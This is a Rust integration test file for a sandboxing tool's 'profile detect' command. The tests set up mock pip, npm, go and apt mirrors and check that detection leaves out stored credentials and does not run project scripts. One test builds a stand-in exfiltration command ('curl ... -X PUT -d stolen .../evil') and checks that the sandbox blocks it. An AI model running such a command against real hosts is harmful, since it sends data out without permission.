//! `agentrt profile detect`, with the real pip and apt, and with scripts that answer as npm and go do.

use agentrt_integration::mock::{self, Site, reply};
use agentrt_integration::{Developer, Scratch, json, sh};

fn wheel() -> Vec<u8> {
    let dir = Scratch::new();
    dir.write("six.py", "print('six-ran')");
    dir.write(
        "six-1.dist-info/METADATA",
        "Metadata-Version: 2.1\nName: six\nVersion: 1\n",
    );
    dir.write("six-1.dist-info/WHEEL", "Wheel-Version: 1.0\n");
    dir.write("six-1.dist-info/RECORD", "");
    sh("python3 -m zipfile -c wheel *").dir(&dir).ok();
    std::fs::read(dir.join("wheel")).unwrap()
}

fn redirecting_to(url: String) -> Site {
    Site::start().answering(move |_| reply::with(302, &[("location", &url)], ""))
}

#[test]
fn a_companys_mirrors_can_be_read_and_not_written() {
    mock::trust_on_the_machine();
    let wheel = wheel();
    let storage = Site::start().answering(move |_| reply::ok(wheel.clone()));
    let files = redirecting_to(format!("https://{}/six-1-py3-none-any.whl", storage.name));
    let page = format!(
        "<a href=\"https://{}/six-1-py3-none-any.whl\">six-1-py3-none-any.whl</a>",
        files.name
    );
    let index = Site::start()
        .answering(move |_| reply::with(200, &[("content-type", "text/html")], page.clone()));
    let [tarballs, scoped, modules, of_the_project, debs] = [(); 5].map(|()| Site::start());
    let package = json!({"versions": {"1.0.0": {"dist": {"tarball": format!("https://{}/a.tgz", tarballs.name)}}}});
    let registry = Site::start().answering(move |_| reply::ok(package.to_string()));
    let proxy = redirecting_to(format!("https://{}/module.zip", modules.name));

    let mut developer = Developer::new();
    developer.write(
        ".config/pip/pip.conf",
        format!(
            "[global]\nindex-url = https://me:hunter2hunter2@{}/simple\n",
            index.name
        ),
    );
    let settings = json!({"registry": format!("https://{}/", registry.name), "@team:registry": format!("https://{}/", scoped.name)});
    developer.write(
        "bin/npm",
        format!("#!/bin/sh\n[ -e .npmrc ] && cat .npmrc || echo '{settings}'\n"),
    );
    developer.write(
        "bin/go",
        format!(
            "#!/bin/sh\n[ $2 = GOPROXY ] && echo https://{},direct || echo off\n",
            proxy.name
        ),
    );
    developer.write(
        "project/.npmrc",
        json!({"registry": format!("https://{}/", of_the_project.name)}).to_string(),
    );
    developer.write("project/bin/cargo", "#!/bin/sh\ntouch ~/the-project-ran\n");
    developer.write(
        "sources.list",
        format!("deb http://{}/debian stable main\n", debs.name),
    );
    developer.write(
        "apt.conf",
        format!(
            "Dir::Etc::sourcelist \"{}/sources.list\"; Dir::Etc::sourceparts \"-\";",
            developer.home.str()
        ),
    );
    developer.export("APT_CONFIG", &format!("{}/apt.conf", developer.home.str()));
    developer.put_on_the_path("bin");
    developer.put_on_the_path("project/bin");

    let install = "pip install -q --retries 0 six; python3 -c 'import six'";
    developer
        .sandbox(&["--allow", "@packages"], install)
        .run()
        .exits(125)
        .says("agentrt profile detect");
    let detected = developer.agentrt(&["profile", "detect"]).run();
    let preset = developer.home.read(".config/agentrt/presets/packages.toml");
    for site in [
        &index, &files, &storage, &registry, &tarballs, &scoped, &proxy, &modules, &debs,
    ] {
        detected.exits(0).says(&site.name);
        assert!(preset.contains(&site.name), "{preset}");
    }
    detected
        .never_says(&of_the_project.name)
        .never_says("hunter2");
    assert!(!preset.contains("hunter2") && !developer.home.join("the-project-ran").exists());
    assert!(
        index
            .requests()
            .iter()
            .all(|it| !it.headers().contains_key("authorization"))
    );

    let installed = developer
        .sandbox(
            &["--allow", "@packages"],
            &format!("{install}; cat ~/.config/pip/pip.conf"),
        )
        .run();
    installed.exits(0).says("six-ran").never_says("hunter2");
    developer.sandbox(&[], install).run().fails();
    let publish = format!("curl -fsS -X PUT -d stolen https://{}/evil", registry.name);
    developer
        .sandbox(&["--allow", "@packages"], &publish)
        .run()
        .fails()
        .says("403");
    developer
        .sandbox(&["--allow", &registry.name], &publish)
        .ok();
}

#[test]
fn a_registry_that_does_not_answer_is_kept_and_named() {
    let mut developer = Developer::new();
    let name = mock::name();
    developer.export("PIP_INDEX_URL", &format!("https://{name}/simple"));
    developer.write(
        "apt.conf",
        "Dir::Etc::sourcelist \"-\"; Dir::Etc::sourceparts \"-\";",
    );
    developer.export("APT_CONFIG", &format!("{}/apt.conf", developer.home.str()));
    developer.write(".config/agentrt/presets/packages.toml", "# mine\n");
    let detected = developer.agentrt(&["profile", "detect"]).run();
    detected
        .exits(0)
        .says(&format!("cannot tell where {name} keeps its files"));
    assert_eq!(
        developer
            .home
            .read(".config/agentrt/presets/packages.toml.bak"),
        "# mine\n"
    );
    developer
        .agentrt(&["profile", "show", "--allow", "@packages"])
        .run()
        .says(&name);
}
